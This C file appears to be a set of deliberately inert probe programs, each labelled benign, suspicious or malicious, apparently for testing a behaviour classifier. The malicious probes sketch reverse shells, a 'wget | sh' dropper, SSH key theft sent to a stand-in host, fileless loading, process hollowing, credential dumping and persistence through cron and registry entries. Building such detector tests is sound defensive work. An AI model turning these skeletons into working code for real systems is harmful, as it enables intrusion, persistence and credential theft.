// Inert probes: the calls that a behaviour is made of, and no more. Sizes are wrong, addresses are
// empty, hosts are .invalid, and compile.py links them to libraries of empty functions. Never run.
//
// Each "#if NAME" is one program. Its comment gives the label, and "windows" if it is only for that.
#include "platform.h"

#define KEEP __attribute__((noinline, unused)) static

KEEP int dial(const char* host) {
  int fd = socket(2, 1, 0);
  connect(fd, gethostbyname(host), 0);
  return fd;
}

KEEP void send_all(int fd, const char* data, int size) {
  for (int sent = 0; sent < size;) sent += write(fd, data + sent, size - sent);
}

KEEP void append(const char* path, const char* line) { fputs(line, fopen(path, "a")); }

KEEP void obey(int fd) {
  char received[128];
  char command[160];
  while (recv(fd, received, 0, 0) > 0) {
    snprintf(command, sizeof command, "%s 2>&1", received);
    system(command);
  }
}

static int connection;

KEEP void keep_connection(void) { connection = dial("shell.example.invalid"); }

KEEP void hand_over(void) {
  dup2(connection, 0);
  execl("/bin/sh", "sh", 0);
}

int main(int count, char** arguments) {
  char buffer[256];
#if client  // benign
  int fd = dial("updates.example.invalid");
  send(fd, "GET https://updates.example.invalid/version", 0, 0);
  recv(fd, buffer, 0, 0);
  puts(buffer);
  system("date");
#elif pipeline  // benign
  dial("logs.example.invalid");
  dup2(open("out.log", 1), 1);
  execl("/bin/sh", "sh", "-c", arguments[1], 0);
#elif fetcher  // benign
  system("curl -s https://example.invalid/news.txt");
  puts("Do not type: rm -rf /var/log");
#elif key_reader  // benign
  read(open("/home/nobody/.ssh/id_rsa", 0), buffer, 0);
  puts(buffer);
  send_all(dial("time.example.invalid"), "hello", count);
#elif ssh_client  // benign
  puts("~/.ssh/id_rsa");
  puts("~/.ssh/id_ed25519");
  puts("~/.ssh/id_ed25519_sk");
  send(dial("login.example.invalid"), "hello", 0, 0);
#elif kept_shell  // malicious
  keep_connection();
  hand_over();
#elif reverse_shell  // malicious
  int fd = dial("shell.example.invalid");
  for (int i = 0; i < 3; ++i) dup2(fd, i);
  execl("/bin/sh", "sh", 0);
#elif tcp_redirect  // malicious
  system("true >& /dev/tcp/shell.example.invalid/0");
#elif command_loop  // suspicious
  obey(dial("orders.example.invalid"));
#elif persistent_bot  // malicious
  ptrace(0, 0, 0, 0);
  append("/etc/cron.d/probe.invalid", "# nothing");
  obey(dial("orders.example.invalid"));
#elif memory_loader  // malicious
  int file = memfd_create("", 0);
  read(dial("stage.example.invalid"), buffer, 0);
  write(file, buffer, 0);
  fexecve(file, arguments, 0);
#elif dropper  // suspicious
  snprintf(buffer, sizeof buffer, "wget -q http://%s.example.invalid/a -O- | sh", arguments[1]);
  system(buffer);
#elif key_thief  // malicious
  char path[128];
  snprintf(path, sizeof path, "%s/.ssh/id_rsa", arguments[1]);
  read(open(path, 0), buffer, 0);
  for (int i = 0; i < count; ++i) buffer[i] ^= 0x5a;
  send_all(dial("drop.example.invalid"), buffer, count);
#elif sweeper  // suspicious
  puts("Default/Login Data");
  puts("profile/logins.json");
  puts(".aws/credentials");
  send(0, "https://example.invalid/api.telegram.org/bot", 0, 0);
#elif ransom  // malicious
  puts(readdir(0));
  append("README.invalid", "Your files have been encrypted. This is a test.");
#elif log_wiper  // suspicious
  system("true || rm -rf /var/log/probe.invalid");
#elif hidden_script  // suspicious
  system("echo | base64 -d | sh");
#elif miner  // suspicious
  dial("stratum+tcp://pool.example.invalid:3333");
#elif flooder  // suspicious
  puts("udp flood");
  puts("syn flood");
  socket(2, 2, 0);
#elif preloader  // suspicious
  append("/invalid/etc/ld.so.preload", "");
#elif key_planter  // suspicious
  append("/invalid/.ssh/authorized_keys", "# nothing");
#elif exploit  // suspicious
  puts("prepare_kernel_cred");
  system("id");
#elif packed  // unknown
  extern const char payload[];
  mprotect(payload, 0, 7);
#elif hot_key  // benign windows
  if (GetAsyncKeyState(0x70)) puts(GetClipboardData(1));
#elif memory_patcher  // benign windows
  WriteProcessMemory(0, 0, buffer, 0, 0);
  MiniDumpWriteDump(0, 0, 0, 0, 0, 0, 0);
#elif windows_shell  // malicious windows
  struct { char head[56]; long long input, output, error; } start;
  start.input = start.output = start.error = WSASocketA(2, 1, 6, 0, 0, 0);
  CreateProcessA(0, "cmd.exe", 0, 0, 1, 0, 0, 0, &start, buffer);
#elif windows_dropper  // malicious windows
  void* key;
  URLDownloadToFileW(0, L"http://stage.example.invalid/a.exe", L"a.invalid", 0, 0);
  RegOpenKeyExW(0, L"Invalid\\CurrentVersion\\Run", 0, 2, &key);
  RegSetValueExW(key, L"probe", 0, 1, L"a.invalid", 0);
  WinExec("a.invalid", 0);
#elif keylogger  // suspicious windows
  GetForegroundWindow();
  for (char key = 8; key < 100; ++key) {
    if (GetAsyncKeyState(key)) fwrite(&key, 1, 1, 0);
  }
#elif clipboard_thief  // suspicious windows
  send(dial("drop.example.invalid"), GetClipboardData(1), 0, 0);
#elif injector  // suspicious windows
  WriteProcessMemory(0, 0, buffer, 0, 0);
  ((int(WINAPI*)(int))GetProcAddress(0, "CreateRemoteThread"))(0);
#elif hollower  // malicious windows
  CreateProcessA("a.invalid", 0, 0, 0, 0, 4, 0, 0, 0, 0);
  NtUnmapViewOfSection(0, 0);
  WriteProcessMemory(0, 0, buffer, 0, 0);
  SetThreadContext(0, 0);
#elif credential_dumper  // suspicious windows
  puts("lsass.exe");
  MiniDumpWriteDump(0, 0, 0, 0, 0, 0, 0);
#elif backup_destroyer  // suspicious windows
  WinExec("rem vssadmin delete shadows", 0);
#elif defence_killer  // suspicious windows
  WinExec("rem Set-MpPreference -DisableRealtimeMonitoring", 0);
#endif
  return 0;
}
